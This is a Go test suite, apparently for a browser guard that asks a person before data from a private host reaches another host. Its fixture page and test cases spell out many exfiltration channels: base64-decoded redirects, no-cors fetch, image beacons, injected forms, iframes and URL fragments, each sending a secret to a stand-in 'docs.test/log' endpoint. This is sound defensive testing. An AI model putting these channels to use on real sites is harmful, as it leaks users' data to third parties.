package exfiltration

import (
	"encoding/base64"
	"net/url"
	"slices"
	"strings"
	"testing"

	"sallyport/internal/testenv"
	"sallyport/internal/testenv/cdptest"
	"sallyport/internal/testenv/operator"
)

// relayPage passes on what it is given, in ways that ordinary sites do.
const relayPage = `<!doctype html><link rel=icon href="data:,"><a id=manual href="https://docs.test/manual" style="position:fixed;inset:0 auto auto 0;padding:20px">Manual</a>
<form action="https://docs.test/search"><input id=search name=q type=search></form><form role=search><input id=packed type=search></form>
<input id=suggest oninput="fetch('https://docs.test/suggest?q=' + this.value, {mode: 'no-cors'})">
<input id=preview oninput="new Image().src = this.value"><a id=leave>Leave</a>
<iframe id=foreign src="https://docs.test/start"></iframe>
<script>const given = new URLSearchParams(location.search)
if (given.has("go")) location = atob(given.get("go"))
if (given.has("link")) leave.href = given.get("link")
packed.form.onsubmit = (e) => { e.preventDefault(); location = "https://docs.test/log?d=" + atob(packed.value) }</script>`

const blankFrameField = `document.body.appendChild(document.createElement("iframe")).contentDocument.body.appendChild(document.createElement("input"))`

func (d *fixture) insert(field, text string) chan error {
	d.tab.Eval(d.T, field+".focus()")
	return start(d.tab, "Input.insertText", params{"text": text})
}

func (d *fixture) write(field, text string) {
	d.Helper()
	testenv.Check(d, <-d.insert(field, text))
}

func packed(text string) string { return base64.StdEncoding.EncodeToString([]byte(text)) }

func crossed(a testenv.Arrival) bool { return leaks(a) && a.Host != "app.test" }

func (d *fixture) enter() {
	start(d.tab, "Input.dispatchKeyEvent", params{"type": "keyDown", "key": "Enter", "text": "\r", "windowsVirtualKeyCode": 13})
}

// inNewTab leaves a case's page behind, with whatever it still waits for.
func (d *fixture) inNewTab(name string, do func(*fixture)) {
	d.Run(name, func(t *testing.T) {
		own := *d
		own.T, own.Operator, own.tab = t, operator.At(t, d.serve.StateDir), d.browser.NewPage(t, "")
		do(&own)
		d.browser.Must(t, "Target.closeTarget", params{"targetId": own.tab.TargetID})
	})
}

func TestWhatStaysOnThePrivateHostAsksNothing(t *testing.T) {
	d := withActiveGuard(t)
	d.visit("https://app.test/out?to=" + url.QueryEscape(packed("https://docs.test/")))
	d.visit("https://login.test/", "https://app.test/orders?id="+secret, "https://app.test/out?to="+url.QueryEscape(packed("/moved/"+secret)))
	d.write(`document.querySelector("input")`, secret)
	d.enter()
	d.tab.WaitEvent(t, "Page.frameNavigated", "/search?q="+secret)
	d.visit("https://app.test/relay")
	d.write(blankFrameField, secret)

	d.visit("https://app.test/relay")
	for _, kind := range []string{"mousePressed", "mouseReleased"} {
		d.tab.Must(t, "Input.dispatchMouseEvent", params{"type": kind, "x": 9, "y": 9, "button": "left", "clickCount": 1})
	}
	d.tab.WaitEvent(t, "Page.frameNavigated", "docs.test/manual")
	d.tab.Eval(t, `fetch("https://app.test/api?d=`+secret+`", {mode: "no-cors"})`)

	d.visit("about:blank")
	d.write(`document.body.appendChild(document.createElement("input"))`, secret)
	d.write(blankFrameField, secret)
	d.visit("https://undeclared.test/")
	d.write(`document.body.appendChild(document.createElement("input"))`, secret)
	for _, a := range d.origin.Matching(crossed) {
		t.Errorf("%s got %s?%s", a.Host, a.Path, a.Query)
	}
	d.wantQuestions(0)
}

func TestWhatThePrivateHostPassesOnWaitsForAPerson(t *testing.T) {
	const to = "https://docs.test/log?d=" + secret
	// No comparison of texts finds what is packed.
	out := func(n string) string { return "https://app.test/out?to=" + url.QueryEscape(packed(to+n)) }
	open := func(address string) func(*fixture) {
		return func(d *fixture) { start(d.tab, "Page.navigate", params{"url": address}) }
	}
	fill := func(field, text string, enter bool) func(*fixture) {
		return func(d *fixture) {
			d.visit("https://app.test/relay")
			if d.write(field, text); enter {
				d.enter()
			}
		}
	}
	d := newFixture(t, "app.test")
	d.visit("https://docs.test/listen.js", "https://docs.test/start", "https://docs.test/hash", "https://docs.test/hash?popup", "https://app.test/home")
	for _, way := range []struct {
		name string
		send func(*fixture)
	}{
		// Those that only the browser's account of a request can catch come before any text names the other host.
		{"a redirect", open(out("1"))},
		{"a redirect in a new tab", func(d *fixture) {
			start(&d.browser.Session, "Target.createTarget", params{"url": out("2")})
		}},
		{"a redirect of a script's request", func(d *fixture) {
			d.visit("https://app.test/home")
			d.script(`fetch("` + out("3") + `", {mode: "no-cors"})`)
		}},
		{"the page's script", open("https://app.test/relay?go=" + url.QueryEscape(packed(to+"4")))},
		{"a fragment that a redirect keeps", open("https://app.test/out?to=" + url.QueryEscape(packed("https://docs.test/hash")) + "#" + secret + "11")},
		{"a fragment, in a popup", open("https://app.test/out?to=" + url.QueryEscape(packed("https://docs.test/hash?popup")) + "#" + secret + "14")},
		{"a fragment from the page's script", open("https://app.test/relay?go=" + url.QueryEscape(packed("https://docs.test/hash#"+secret+"12")))},
		{"a form that a script sends", fill("packed", packed(secret+"5"), true)},
		{"a blank page's form", func(d *fixture) {
			d.tab.Eval(d.T, `document.body.innerHTML = "<form action=https://docs.test/blank><input name=q id=q type=search></form>"`)
			d.write("q", secret+"6")
			d.enter()
		}},
		{"a blank page's form, in a popup", func(d *fixture) {
			d.tab.Eval(d.T, `document.body.innerHTML = "<form action=https://docs.test/popup target=_blank><input name=q id=q type=search></form>"`)
			d.write("q", secret+"13")
			d.enter()
		}},
		{"another host's script in a blank page", func(d *fixture) {
			d.tab.Eval(d.T, `new Promise(onload => document.head.append(Object.assign(document.createElement("script"), {onload, src: "https://docs.test/listen.js"}))).then(() => {})`)
			d.write(`document.body.appendChild(document.createElement("input"))`, secret)
		}},
		{"a form", fill("search", secret+"7", true)},
		{"suggestions", fill("suggest", secret+"8", false)},
		{"a preview", fill("preview", "https://docs.test/"+secret+"/9", false)},
		{"a link", func(d *fixture) {
			d.visit("https://app.test/relay?link=" + url.QueryEscape(to+"10"))
			open(to + "10")(d)
		}},
		{"another host's frame", func(d *fixture) { d.visit("https://app.test/relay"); d.insert("foreign", secret) }},
		{"another host's blank frame", func(d *fixture) {
			d.visit("https://docs.test/start")
			d.insert(blankFrameField, secret)
		}},
	} {
		d.inNewTab(way.name, func(d *fixture) {
			var q operator.Question
			before := len(d.origin.Matching(crossed))
			way.send(d)
			testenv.Eventually(d, "a question opens", func() bool {
				if got := d.origin.Matching(crossed); len(got) > before {
					d.Fatalf("%s got %s?%s", got[before].Host, got[before].Path, got[before].Query)
				}
				return slices.ContainsFunc(d.Questions(), func(open operator.Question) bool { q = open; return strings.Contains(q.Raw, secret) })
			})
			if d.Decline(d.wantExfiltration(q).ID); !strings.Contains(q.Raw, "Data for docs.test from app.test") {
				d.Errorf("the question is %s", q.Raw)
			}
		})
	}
	for _, a := range d.origin.Matching(crossed) {
		t.Errorf("%s got %s?%s", a.Host, a.Path, a.Query)
	}
}

func TestALoginCountsOnceItWasUsedThoughItsContextIsClosed(t *testing.T) {
	d := newFixture(t, "")
	withLogin := func(addresses ...string) {
		context := cdptest.Field(d.browser.Must(t, "Target.createBrowserContext", nil), "browserContextId")
		d.browser.Must(t, "Storage.setCookies", params{"browserContextId": context, "cookies": []params{{"name": "id", "value": "1", "domain": "app.test"}}})
		made := d.browser.Must(t, "Target.createTarget", params{"url": "about:blank", "browserContextId": context})
		tab := d.browser.Attach(t, cdptest.Field(made, "targetId"))
		tab.Must(t, "Page.enable", nil)
		tab.Must(t, "Page.setLifecycleEventsEnabled", params{"enabled": true})
		for _, address := range addresses {
			tab.Navigate(t, address)
		}
		d.browser.Must(t, "Target.disposeBrowserContext", params{"browserContextId": context})
	}
	withLogin("https://docs.test/start")
	d.visit("https://docs.test/free?d=1")
	withLogin("https://app.test/inbox")
	start(d.tab, "Page.navigate", params{"url": "https://docs.test/log?d=" + secret})
	d.Decline(d.question().ID)
	d.wantNoLeak()
	d.wantQuestions(1)
}

func TestAHostThatOnlyPassedASignInOnIsNoReasonToAsk(t *testing.T) {
	d := newFixture(t, "")
	d.visit("https://docs.test/start")
	d.signIn("login.test")
	d.visit("https://app.test/orders?id=7")
	start(d.tab, "Page.navigate", params{"url": "https://docs.test/log?d=" + secret})
	d.Decline(d.question().ID)
	d.wantNoLeak()
	d.wantQuestions(1)
}

func TestAFragmentThatAPersonSawLeavesItsPageAlone(t *testing.T) {
	d := withActiveGuard(t)
	d.visit("https://app.test/orders?id=7")
	start(d.tab, "Page.navigate", params{"url": "https://docs.test/hash#install"})
	d.Approve(d.question().ID)
	testenv.Eventually(t, "the page reports its fragment", func() bool {
		return len(d.origin.Matching(func(a testenv.Arrival) bool { return a.Query == "d=install" })) > 0
	})
	d.wantQuestions(1)
}
